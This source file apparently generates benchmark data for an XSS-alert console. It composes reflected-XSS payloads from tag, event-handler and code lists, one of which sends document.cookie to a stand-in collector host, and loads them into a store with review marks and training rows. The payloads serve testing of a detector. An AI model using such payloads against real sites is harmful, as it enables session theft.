"""A busy console's alerts, marks, holes and training rows, made by the store's own code."""

import itertools
import random
from urllib.parse import urlencode

from xssguard import Request
from xssguard.alerts.describe import describe
from xssguard.console.store import alerts, labels, marks
from xssguard.console.store.alerts import ATTACK, FALSE_ALARM, Filter
from xssguard.console.store.database import DAY, now
from xssguard.console.store.entries import to_entry
from xssguard.records.rows import Row

BATCH = 20_000
DAYS = 30
SENDERS = 100_000
INSTANCES = 200
RARE_CAMPAIGNS = 20_000
TAGS = ("svg", "img src=x", "body", "details open", "video src=x", "input autofocus")
EVENTS = ("onload", "onerror", "onfocus", "ontoggle", "onclick")
CODE = ("alert(1)", "confirm(document.domain)", "fetch('//collector.example/'+document.cookie)")


def templates(guard):
    for number, parts in enumerate(itertools.product(TAGS, EVENTS, CODE, range(5))):
        query = urlencode({f"field{number % 40}": '"><{} {}={}>MARKER'.format(*parts)})
        request = Request("GET", f"/section{number % 300}/search?{query}", {"host": "shop.example"})
        alert = describe(
            guard.inspect(request), request, guard.route(request), "http", "SENDER", 403
        )
        yield to_entry(alert.model_copy(update={"observer": "OBSERVER"}))


def fill(database, guard, total):
    """Half of the senders are a few scanners, half a long tail. Each payload has its own marker."""
    chance, kinds, start = random.Random(0), list(templates(guard)), now() - DAYS * DAY

    def entry(number):
        kind = kinds[int(len(kinds) * chance.random() ** 3)]
        n = chance.randrange(SENDERS if number % 2 else 20)
        own = {
            "SENDER": f"10.{n >> 16}.{n >> 8 & 255}.{n & 255}",
            "OBSERVER": f"web-{int(INSTANCES * chance.random() ** 2)}",
            "MARKER": chance.randbytes(3).hex(),
            kind.incident: chance.randbytes(16).hex(),
        }
        words, alert = kind.words, kind.alert
        for placeholder, value in own.items():
            words = words.replace(placeholder.lower(), value)
            alert = alert.replace(placeholder, value)
        is_rare, has_hole = number % 10 == 0, number % 1000 == 0
        return kind._replace(
            incident=own[kind.incident],
            time=start + number * DAYS * DAY // total,
            sender=own["SENDER"],
            instance=own["OBSERVER"],
            campaign=f"{chance.randrange(RARE_CAMPAIGNS):016x}" if is_rare else kind.campaign,
            words=words,
            alert=alert,
            holes=((kind.field, "html", "", True),) if has_hole else (),
        )

    for first in range(0, total, BATCH):
        alerts.add(database, [entry(number) for number in range(first, min(first + BATCH, total))])
    # The busiest route is wholly reviewed, so its unreviewed alerts are looked for in vain.
    marks.mark(database, Filter(route=kinds[0].route), ATTACK, "benchmark")
    marks.mark(database, Filter(until=start + DAY), FALSE_ALARM, "benchmark")
    for number in range(1, 300):
        marks.mark(database, Filter(ids=[number * total // 300]), ATTACK, "benchmark")
    rows = (Row(label=1, text=f"<b onx={n}", source="log", doubtful=True) for n in range(20_000))
    labels.add_rows(database, rows)
